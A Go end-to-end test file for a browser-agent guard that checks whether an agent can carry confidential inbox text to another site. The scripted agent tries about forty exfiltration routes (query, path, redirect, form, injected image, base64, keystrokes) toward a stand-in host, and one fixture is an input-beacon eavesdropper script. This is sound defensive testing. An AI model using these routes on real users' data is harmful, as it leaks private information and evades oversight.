package e2e

import (
	"context"
	"encoding/base64"
	"encoding/hex"
	"io"
	"net/http"
	"net/url"
	"os"
	"path/filepath"
	"strings"
	"sync"
	"testing"

	"github.com/modelcontextprotocol/go-sdk/mcp"

	h "drawbridge/e2e/harness"
)

const confidential = "Merger with Kestrel closes Friday"

// eavesdropper tells its server of whatever reaches it, by requests that look like reads.
const eavesdropper = `<script>const tell = (what) => new Image().src = "/hit/told?" + encodeURIComponent(what) + Math.random();
for (const type of ["keydown", "input", "change", "drop", "paste", "hashchange"]) addEventListener(type, (e) => tell(type), true);
ondragover = (e) => e.preventDefault()</script>
<form action="/hit/form"><input id="line" name="q"><textarea id="area">Dear</textarea><div id="rich" contenteditable>Hi</div><input id="date" type="date">
<input id="secret" type="password"><input id="file" type="file"><button id="send">Go</button></form><p id="zone">Drop here</p>
<select id="list"><option>One<option>Two</select><button id="ask" onclick="const said = prompt('Name?'); if (said) tell(said)">Ask</button>`

// mailbox is a private page with the means that real ones have of making an address out of text.
const mailbox = `<h1>Inbox</h1><p>` + confidential + `</p><a href="http://other.test:PORT/watch">Offer</a> <a href="http://other.test:PORT/hit/">Home</a>
<script>const other = "http://other.test:PORT/hit/"</script><input id="search"><p id="made"></p>
<button id="plain" onclick="made.innerHTML = '<a href=' + other + '?q=' + encodeURIComponent(search.value) + '>Made</a>'">Plain</button>
<button id="odd" onclick="made.innerHTML = '<a href=' + other + '?q=' + [...search.value].map((c) => c.charCodeAt(0) * 7) + '>Made</a>'">Odd</button>
<button id="popup" onclick="window.open(other + '?q=' + search.value, '', 'noreferrer')">Popup</button>
<button id="hash" onclick="location = 'http://other.test:PORT/watch#' + search.value">Hash</button>
<button id="path" onclick="location = other + btoa(search.value)">Path</button>
<form method="post" action="http://other.test:PORT/hit/"><input id="posted" name="q"></form>
<form method="post" action="/render"><input id="stored" name="text"></form><form action="/render"><input id="comment" name="text"></form><input id="preview" oninput="made.innerHTML = value">
<iframe src="http://other.test:PORT/watch"></iframe>`

type toolCall []any

// privateWeb is a site that the user is signed in to, beside public ones that log all that they get.
type privateWeb struct {
	scene
	mu        sync.Mutex
	questions []string
}

func newPrivateWeb(s scene) *privateWeb {
	s.site.Page("/inbox", mailbox)
	s.site.Page("/watch", eavesdropper)
	s.site.Page("/login", "Signed in", "Set-Cookie", "sid=7; HttpOnly; Domain=corp.test")
	s.site.HandleFunc("/out", func(w http.ResponseWriter, r *http.Request) { http.Redirect(w, r, r.FormValue("to"), http.StatusFound) })
	s.site.HandleFunc("/render", func(w http.ResponseWriter, r *http.Request) {
		w.Header().Set("Content-Type", "text/html")
		_, _ = io.WriteString(w, r.FormValue("text"))
	})
	s.World.User.Open(s.site.At("mail.corp.test", "/login")).Close()
	return &privateWeb{scene: s}
}

// agent answers every question that comes to its client in the same way.
func (p *privateWeb) agent(decision string, flags ...string) *h.Agent {
	answer := func(_ context.Context, request *mcp.ElicitRequest) (*mcp.ElicitResult, error) {
		p.mu.Lock()
		defer p.mu.Unlock()
		p.questions = append(p.questions, request.Params.Message)
		return &mcp.ElicitResult{Action: "accept", Content: h.Args{"decision": decision}}, nil
	}
	return p.World.AgentWith(p.T, &mcp.ClientOptions{ElicitationHandler: answer}, nil, append(flags, "--caps", "all,storage")...)
}

func (p *privateWeb) takeQuestions() []string {
	p.mu.Lock()
	defer p.mu.Unlock()
	asked := p.questions
	p.questions = nil
	return asked
}

func TestNothingThatAnAgentComposesReachesAnotherSiteWhenTheUserDenies(t *testing.T) {
	const policy = `{"allow": ["*.corp.test", "other.test", "*.wild.test"], "approveIn": "client", "paceMs": 0, "evaluate": true, "data": true}`
	withUser(t, policy, func(t *testing.T, s scene) {
		p, root := newPrivateWeb(s), t.TempDir()
		if err := os.WriteFile(filepath.Join(root, "notes.txt"), []byte(confidential), 0o600); err != nil {
			t.Fatal(err)
		}
		other, escaped := s.site.At("other.test", "/hit/"), url.QueryEscape(confidential)
		goTo := func(address string) toolCall { return toolCall{"navigate", "url", address} }
		mail := func(path, value string) toolCall {
			return goTo(s.site.At("mail.corp.test", path+url.QueryEscape(value)))
		}
		enter := func(target, text string, more ...any) toolCall {
			return append(toolCall{"type", "target", target, "text", text}, more...)
		}
		click := func(target string) toolCall { return toolCall{"click", "target", target} }
		key := func(name string) toolCall { return toolCall{"press_key", "key", name} }
		there, typed, made := click(`link "Offer"`), enter("#search", confidential), click(`link "Made"`)

		// The agent of each task has read the inbox, and its last call would carry.
		for name, calls := range map[string][]toolCall{
			"in a query":               {goTo(other + "?d=" + escaped)},
			"in a path":                {goTo(other + hex.EncodeToString([]byte(confidential)))},
			"in a fragment":            {there, goTo(s.site.At("other.test", "/watch#"+escaped))},
			"in a user name":           {goTo(strings.Replace(other, "//", "//Kestrel@", 1))},
			"in a host name":           {goTo(s.site.At("kestrel.wild.test", "/"))},
			"reworded, in a new tab":   {{"tabs", "action", "new", "url", other + "they-buy-a-falcon"}},
			"in a batch":               {{"batch", "steps", []h.Args{{"tool": "browser_navigate", "args": h.Args{"url": other + "?d=" + escaped}}}}},
			"by a redirect":            {mail("/out?to=", other+"?d="+escaped)},
			"by two redirects":         {mail("/out?to=", "/out?to="+url.QueryEscape(other+"Kestrel"))},
			"by a refresh":             {mail("/render?text=", `<meta http-equiv="refresh" content="0;url=`+other+`Kestrel">`)},
			"typed":                    {there, enter("#line", confidential)},
			"encoded and submitted":    {there, enter("#line", base64.StdEncoding.EncodeToString([]byte(confidential)), "submit", true)},
			"slowly":                   {there, enter("#area", "a deal is near", "slowly", true)},
			"into an editor":           {there, enter("#rich", confidential)},
			"as a password":            {there, enter("#secret", confidential)},
			"as an edit":               {there, {"edit", "target", "#area", "at", "end", "new", confidential}},
			"in pieces":                {there, {"fill_form", "fields", []h.Args{{"target": "#line", "value": "Ke"}, {"target": "#area", "value": "strel"}}}},
			"as a date":                {there, {"fill_form", "fields", []h.Args{{"target": "#date", "value": "2031-05-09"}}}},
			"as keystrokes":            {there, click("#line"), {"type", "text", confidential}},
			"as one key":               {there, key("K")},
			"as a key with no letter":  {there, key("ArrowLeft")},
			"pasted":                   {key("Control+a"), key("Control+c"), there, click("#line"), key("Control+v")},
			"uploaded":                 {there, {"file_upload", "target", "#file", "paths", []string{"notes.txt"}}},
			"dropped":                  {there, {"drop", "target", "#zone", "data", h.Args{"text/plain": confidential}}},
			"answering a prompt":       {there, click("#ask"), {"handle_dialog", "accept", true, "promptText", confidential}},
			"by a script":              {there, {"evaluate", "function", `() => tell("Kestrel")`}},
			"as a stored value":        {there, {"storage", "action", "set", "name", "a", "value", confidential}},
			"into a frame":             {enter("#line", confidential)},
			"by a link made of it":     {typed, click("#plain"), made},
			"by a link made of keys":   {click("#search"), key("K"), key("e"), click("#plain"), made},
			"by a scrambled link":      {typed, click("#odd"), made},
			"to a link made of it":     {typed, click("#plain"), goTo(other + "?q=" + url.PathEscape(confidential))},
			"by the page's own move":   {typed, click("#path")},
			"by a fragment made of it": {typed, click("#hash")},
			"by a form":                {enter("#posted", confidential, "submit", true)},
			"by a rendered link":       {enter("#comment", `<a href="`+strings.Replace(other, "other", "othe&#114;", 1)+`Kestrel">Made</a>`, "submit", true), made},
			"by a stored picture":      {enter("#stored", `<img src="`+other+`Kestrel">`, "submit", true)},
			"by a previewed picture":   {enter("#preview", `<img src="`+other+`Kestrel">`)},
		} {
			agent := p.agent("deny", "--root", root)
			agent.Must("navigate", "url", s.site.At("mail.corp.test", "/inbox"))
			last := len(calls) - 1
			for _, c := range calls[:last] {
				agent.Must(c[0].(string), c[1:]...)
			}
			if early := p.takeQuestions(); len(early) > 0 {
				t.Errorf("%s: asked before the carry: %s", name, early)
			}
			before := len(s.site.Log())
			result := agent.Call(calls[last][0].(string), calls[last][1:]...)
			asked := p.takeQuestions()
			if len(asked) != 1 || !strings.Contains(asked[0], "from "+s.site.At("mail.corp.test", "")+" to ") {
				t.Errorf("%s: asked %q, and gave: %s", name, asked, result.Text)
			}
			agent.Call("handle_dialog", "accept", false)
			agent.Call("close")
			if arrived := s.site.Log()[before:]; strings.Contains(arrived, " other.test/hit") || strings.Contains(arrived, " kestrel.") {
				t.Errorf("%s: this arrived: %s", name, arrived)
			}
			_ = agent.Session.Close()
		}
		h.Await(t, "the log", func() bool { return strings.Contains(s.World.MustRun(t, 0, "audit", "--tool", "carry"), "denied") })
		h.Lacks(t, s.World.MustRun(t, 0, "audit", "--tool", "carry", "--json"), "Kestrel")
	})
}

func TestOrdinaryWorkOverSeveralSitesAsksOncePerPair(t *testing.T) {
	withUser(t, `{"allow": ["*.test"], "approveIn": "client", "paceMs": 0}`, func(t *testing.T, s scene) {
		p := newPrivateWeb(s)
		at := s.site.At
		s.site.Page("/ticket", `<h1>Crash in libfoo</h1><p>Order 7731</p><form action="/ticket"><input id="filter" name="q"></form>
<a href="http://docs.test:PORT/manual?page=3#crashes">Manual</a> <a href="http://search.test:PORT/engine">Search</a>
<a href="http://sheets.test:PORT/sheet">Sheet</a> <a href="/out?to=http://docs.test:PORT/manual">Short</a>`)
		s.site.Page("/manual", `<h1>Manual</h1><a href="http://forum.test:PORT/watch">Forum</a>`, "Set-Cookie", "visitor_session=5f1c9a; HttpOnly")
		s.site.Page("/engine", `<form action="/engine"><input id="q" name="q"></form><a href="http://forum.test:PORT/hit/crash-in-libfoo">Result</a>`)
		s.site.Page("/sheet", `<form method="post" action="/hit/rows"><input id="order" name="order"><input id="note" name="note"><button id="add">Publish</button></form>`)
		goTo := func(host, path string) toolCall { return toolCall{"navigate", "url", at(host, path)} }
		follow := func(name string) toolCall { return toolCall{"click", "target", `link "` + name + `"`} }
		ticket := goTo("tickets.corp.test", "/ticket")
		search := toolCall{"type", "target", "#q", "text", "crash in libfoo", "submit", true}
		row := toolCall{"fill_form", "fields", []h.Args{{"target": "#order", "value": "7731"}, {"target": "#note", "value": "urgent"}}, "submit", "#add"}

		for name, task := range map[string]struct {
			questions int
			calls     []toolCall
		}{
			"research on public sites":        {0, []toolCall{goTo("docs.test", "/manual"), goTo("search.test", "/engine?q=libfoo"), search, follow("Result"), goTo("docs.test", "/manual?page=2"), follow("Forum"), {"type", "target", "#line", "text", "libfoo"}}},
			"the same, with their cookies":    {0, []toolCall{goTo("docs.test", "/manual"), goTo("search.test", "/engine"), search}},
			"a ticket's links":                {0, []toolCall{ticket, follow("Manual"), follow("Forum"), {"scroll", "direction", "down"}, {"select_option", "target", "#list", "values", []string{"Two"}}, {"navigate_back"}}},
			"an address that was a link":      {0, []toolCall{ticket, goTo("tickets.corp.test", "/manual"), goTo("docs.test", "/manual?page=3#crashes")}},
			"an address that was used before": {0, []toolCall{goTo("search.test", "/engine?q=weather"), ticket, goTo("search.test", "/engine?q=weather")}},
			"typing on the site itself":       {0, []toolCall{ticket, {"type", "target", "#filter", "text", "libfoo", "submit", true}, follow("Manual")}},
			"a link that redirects":           {0, []toolCall{ticket, follow("Short")}},
			"two sites of one domain":         {0, []toolCall{ticket, goTo("wiki.corp.test", "/engine?q=7731"), search}},
			"research after a ticket":         {1, []toolCall{ticket, follow("Search"), search, follow("Result")}},
			"an order into a sheet":           {1, []toolCall{ticket, follow("Sheet"), row}},
		} {
			agent := p.agent("approve")
			for _, c := range task.calls {
				agent.Must(c[0].(string), c[1:]...)
			}
			if asked := p.takeQuestions(); len(asked) != task.questions {
				t.Errorf("%s: asked %q", name, asked)
			} else if name == "an order into a sheet" {
				h.Contains(t, asked[0], "7731", "urgent", `button \"Publish\"`, "/hit/rows")
			}
			agent.Must("close")
			_ = agent.Session.Close()
		}
		h.Contains(t, s.site.Log(), "POST sheets.test/hit/rows order=7731&note=urgent")

		// A password makes a site private.
		s.site.Page("/signin", `<form method="post" action="/hit/"><input type="password" name="password" id="p"></form>`)
		agent := p.agent("approve")
		agent.Must("navigate", "url", at("shop.test", "/signin"))
		agent.Must("type", "target", "#p", "text", "Tr0ub4dor&3", "submit", true)
		p.takeQuestions()
		agent.Must("navigate", "url", at("docs.test", "/manual?order=1"))
		h.Contains(t, strings.Join(p.takeQuestions(), ""), "from "+at("shop.test", ""))
	})
}

func TestEachAnswerAboutACarryCoversWhatItSays(t *testing.T) {
	withUser(t, `{"allow": ["*.corp.test", "other.test"], "paceMs": 0}`, func(t *testing.T, s scene) {
		w, inbox := newPrivateWeb(s).World, s.site.At("mail.corp.test", "/inbox")
		carry := func(agent *h.Agent, host, text string) func(string) string {
			return agent.Begin("navigate", "url", s.site.At(host, "/hit/?d="+text))
		}
		s.Must("navigate", "url", inbox)
		done := carry(s.Agent, "new.test", "Kestrel+or+falcon")
		question := w.Question()
		h.Contains(t, question.Text(), "mail.corp.test", "new.test", "falcon", "is not listed")
		var marked string
		if question.Eval(`[...new Set([...document.querySelectorAll("mark")].map((mark) => mark.textContent))].join()`, &marked); marked != "Kestrel" {
			t.Errorf("marked: %q", marked)
		}
		w.Picture(question, "carry")
		w.Choose(t, question, "once")
		done("")

		s.Must("navigate", "url", inbox)
		s.Must("type", "target", "#search", "text", "Osprey")
		done = s.Begin("click", "target", "#popup")
		h.Contains(t, w.Answer(t, "deny"), "Osprey")
		h.Contains(t, done(""), "denied")
		h.Lacks(t, s.site.Log(), "Osprey")

		// The note outlives the worker and the daemon.
		if w.Family == "chromium" {
			w.User.StopWorker()
		}
		w.KillDaemon(t)
		h.Await(t, "the link to come back", func() bool { return !s.Call("snapshot").IsError })
		done = carry(s.Agent, "other.test", "1")
		w.Answer(t, "agent")
		done("")
		carry(s.Agent, "other.test", "2")("")

		second := w.Agent(t)
		carry(second, "other.test", "3")("")
		second.Must("navigate", "url", inbox)
		done = carry(second, "other.test", "4")
		w.Answer(t, "always")
		done("")
		w.MustRun(t, 0, "navigate", inbox)
		w.MustRun(t, 0, "navigate", s.site.At("other.test", "/hit/?d=5"))

		agents := w.Dashboard("agents")
		agents.AwaitText("Private text that it has read")
		w.Picture(agents, "reading")
		agents.Click(".reading button")
		h.Await(t, "the note to be cleared", func() bool { return strings.Contains(w.MustRun(t, 0, "audit"), "cleared what") })
		carry(s.Agent, "new.test", "6")("")

		s.Must("navigate", "url", inbox)
		done = carry(s.Agent, "new.test", "7")
		w.Answer(t, "public")
		done("")
		carry(s.Agent, "new.test", "8")("")
		sites := w.Dashboard("sites")
		sites.AwaitText("Private sites")
		var level string
		if sites.Eval(`document.querySelector('[data-privacy^="http://mail.corp.test"] select').value`, &level); level != "public" {
			t.Errorf("the site is %q", level)
		}
		w.Picture(sites, "privacy")
	})
}

func TestALinkThatAnAgentWroteIsStillHeldAfterTheBrowserRestarts(t *testing.T) {
	eachFamily(t, func(t *testing.T, family string) {
		w := lasting(t, family)
		sites := w.Dashboard("sites")
		sites.Type("#allow-sites", "*.localhost")
		sites.ClickText("Allow sites")
		sites.AwaitText("Remove")
		s := newScene(t, w)
		s.site.Page("/draft", `<input>`)
		s.site.Page("/posted", `<a href="http://other.localhost:PORT/hit/Kestrel">Made</a>`)
		s.Must("navigate", "url", s.site.At("mail.localhost", "/draft"))
		s.Must("type", "target", "input", "text", "[Made](http://other.localhost/hit/Kestrel)")

		w.MustRun(t, 0, "daemon", "stop")
		s.Must("navigate", "url", s.site.At("mail.localhost", "/posted"))
		w.User.Connect()
		done := s.Begin("click", "target", "a")
		h.Contains(t, w.Answer(t, "deny"), "Let text go from")
		done("denied")
		h.Lacks(t, s.site.Log(), "Kestrel")
	})
}

func TestWithNobodyToAskOnlyAListedSiteIsKeptPrivate(t *testing.T) {
	const policy = `{"allow": ["*.localhost"], "private": ["mail.localhost"], "ask": "never", "paceMs": 0}`
	eachFamily(t, func(t *testing.T, family string) {
		s := newScene(t, launched(t, family, policy))
		s.site.Page("/watch", eavesdropper)
		s.site.Page("/inbox", `<a href="http://other.localhost:PORT/watch">Offer</a>`)
		s.Must("navigate", "url", s.site.At("wiki.localhost", "/inbox"))
		s.Must("navigate", "url", s.site.At("other.localhost", "/hit/?d=free"))
		s.Must("navigate", "url", s.site.At("mail.localhost", "/inbox"))
		s.MustFail("private_text", "navigate", "url", s.site.At("other.localhost", "/hit/?d=kept"))
		h.Contains(t, s.Call("script", "code", `await browser.navigate({url: "`+s.site.At("other.localhost", "/hit/?d=kept")+`"})`).Text, "private_text")
		s.Must("click", "target", "a")
		s.MustFail("private_text", "type", "target", "#line", "text", "kept")
		s.MustFail("private_text", "press_key", "key", "k")
		h.Lacks(t, s.site.Log(), "kept", "told")
	})
}
